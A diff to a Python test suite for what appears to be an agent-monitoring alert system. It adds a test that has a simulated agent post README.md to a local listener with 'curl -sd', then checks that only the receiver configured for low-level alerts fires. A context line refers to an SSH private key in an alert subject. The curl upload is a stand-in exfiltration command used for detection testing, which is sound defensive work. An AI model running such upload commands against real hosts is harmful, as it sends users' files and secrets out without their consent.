@@ -66,6 +66,13 @@ class Alerts(Scenario):
                 talk.write("354 go on\n")
                 self.assertRegex(talk.readline(), "^Subject: .*id_ed25519")
 
+    def test_a_receiver_with_no_level_gets_nothing_low(self):
+        policy = "[alert plain]\ncommand = cat >> /tmp/plain\n[alert all]\ncommand = cat >> /tmp/all\nlevel = low"
+        with Agent(self.world, "--observe", "--policy", self.world.policy(policy)) as agent:
+            agent.prompt("Build it.")
+            agent.bash(f"curl -sd @README.md {self.keep(Listener()).url}")
+        self.assertEqual((Path("/tmp/all").exists(), Path("/tmp/plain").exists()), (True, False))
+
     def test_a_receiver_that_hangs_holds_up_neither_a_decision_nor_a_command(self):
         may_answer = threading.Event()
         self.addCleanup(may_answer.set)
